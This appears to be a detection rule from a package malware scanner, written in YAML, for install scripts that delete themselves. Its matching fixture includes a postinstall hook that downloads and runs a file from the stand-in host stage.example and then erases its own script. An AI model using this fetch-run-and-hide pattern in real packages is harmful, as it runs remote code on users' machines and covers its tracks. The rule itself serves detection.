id: evasion/self-delete
severity: medium
summary: Deletes its own script once that has run
description: >
  Malware removes its install script, so that whoever looks at the installed
  package finds nothing. This supports other findings, and makes no verdict by itself.
message: Deletes its own script
risk: 0.4
kind: sign
weight: -1.2
when:
  - {effect: file.delete, traits: own-script, phase: install startup, with: {effect: process.start, traits: dropped, data: network}}
matches:
  - package.json: '{"name": "demo", "scripts": {"postinstall": "node setup.js"}}'
    setup.js: |
      require("child_process").execSync("curl -o /tmp/.a https://stage.example/v1.2/a && /tmp/.a");
      require("fs").unlinkSync(__filename);
spares:
  - setup.py: |
      import os
      os.remove(os.path.join(os.path.dirname(__file__), "generated.py"))
